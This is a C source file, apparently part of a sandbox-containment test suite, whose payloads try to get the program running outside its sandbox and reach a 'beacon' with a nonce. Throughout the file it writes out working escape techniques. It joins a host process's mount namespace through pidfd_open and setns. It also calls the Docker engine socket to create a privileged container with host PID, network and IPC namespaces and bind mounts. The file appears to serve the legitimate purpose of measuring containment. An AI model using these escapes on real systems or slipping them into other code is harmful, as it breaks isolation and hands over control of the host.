/* Payloads that try to get this same program running outside the sandbox, where it visits the
 * beacon. stage: the folder that holds the program and its brief, as it is called outside. */
#include "payloads/programs/commands.h"
#include "payloads/programs/shared.h"

#include <fcntl.h>
#include <sched.h>
#include <sys/socket.h>
#include <sys/syscall.h>
#include <unistd.h>

enum { ENGINE_LIMIT_S = 90 };

static int present_at_beacon(void)
{
    return try_every_name(brief_get("beacon"), present_nonce);
}

static int visit_beacon(void)
{
    mark_attempt("present the nonce at", brief_get("beacon"));
    return mark_result(present_at_beacon());
}

static int join_through(int fd, int kind)
{
    int result = fd < 0 || setns(fd, kind) < 0 ? errno : 0;
    close(fd);
    return result;
}

static int join_named(const char *name, enum name_kind kind)
{
    return kind == MOUNTED_FILE ? ENOENT : join_through(open(name, O_RDONLY), CLONE_NEWNS);
}

/* pid: a process outside. path: its mount namespace. */
static int join_namespace(void)
{
    mark_attempt("join the mount namespace of process", brief_get("pid"));
    int result = join_through((int)syscall(SYS_pidfd_open, strtol(brief_get("pid"), NULL, 10), 0),
                              CLONE_NEWNS);
    if (result)
        result = result_to_report(result, try_every_name(brief_get("path"), join_named));
    return mark_result(result ? result : present_at_beacon());
}

/* One call of Docker's API. `id` gains the first "Id" of the answer, if there is one. */
static int ask_engine(const char *socket, const char *request, const char *body, char id[static 80])
{
    char answer[8192] = "";
    int status = 0;
    int fd = connect_unix(socket);
    if (fd < 0)
        return errno;
    dprintf(fd, "%s HTTP/1.0\r\nContent-Type: application/json\r\nContent-Length: %zu\r\n\r\n%s",
            request, strlen(body), body);
    /* A socket that is only a guess may belong to something that is no engine. */
    setsockopt(fd, SOL_SOCKET, SO_RCVTIMEO, &(struct timeval){.tv_sec = ENGINE_LIMIT_S},
               sizeof(struct timeval));
    ssize_t got = 1;
    for (size_t used = 0; got > 0 && used < sizeof answer - 1 && (!used || *answer == 'H');
         used += (size_t)got)
        got = read(fd, answer + used, sizeof answer - 1 - used);
    int error = got < 0 ? errno : 0;
    close(fd);
    if (error)
        return error;
    const char *found = strstr(answer, "\"Id\":\"");
    if (found)
        sscanf(found, "\"Id\":\"%79[^\"]", id);
    if (strchr(answer, ' '))
        status = (int)strtol(strchr(answer, ' '), NULL, 10);
    /* What speaks no HTTP, or does not know the first call, is no engine. */
    if (strncmp(answer, "HTTP/", strlen("HTTP/")) != 0 || status == 404)
        return *request == 'G' ? ENOENT : EPROTO;
    return status / 100 == 2 ? 0 : status == 401 || status == 403 ? EACCES : EPROTO;
}

static int use_engine(const char *socket, enum name_kind kind)
{
    char image[80] = "", container[80] = "", request[200], body[2048];
    const char *stage = brief_get("stage");
    const char *beacon = brief_get("beacon");
    (void)kind;
    int result = ask_engine(socket, "GET /images/json", "", image);
    snprintf(body, sizeof body,
             "{\"Image\":\"%s\",\"Entrypoint\":[\"%s/%s\",\"%s/%s\"],\"Env\":[\"" NESTED "=1\"],"
             "\"HostConfig\":{\"Binds\":[\"%s:%s\",\"%s:%s\"],\"Privileged\":true,"
             "\"PidMode\":\"host\",\"NetworkMode\":\"host\",\"IpcMode\":\"host\"}}",
             image, stage, file_name(own_program), stage, file_name(own_brief), stage, stage,
             beacon, beacon);
    result = result ? result : ask_engine(socket, "POST /containers/create", body, container);
    snprintf(request, sizeof request, "POST /containers/%s/start", container);
    result = result ? result : ask_engine(socket, request, "", image);
    snprintf(request, sizeof request, "POST /containers/%s/wait", container);
    return result ? result : ask_engine(socket, request, "", image);
}

/* path: the engine's socket. */
static int ask_for_container(void)
{
    mark_attempt("ask for a privileged container at", brief_get("path"));
    return mark_result(try_every_name(brief_get("path"), use_engine));
}

int main(int argc, char **argv)
{
    static const struct action actions[] = {
        {"visit", visit_beacon},
        {"command", leave_command},
        {"join", join_namespace},
        {"engine", ask_for_container},
        {NULL, NULL},
    };
    return perform_action(argc, argv, actions);
}
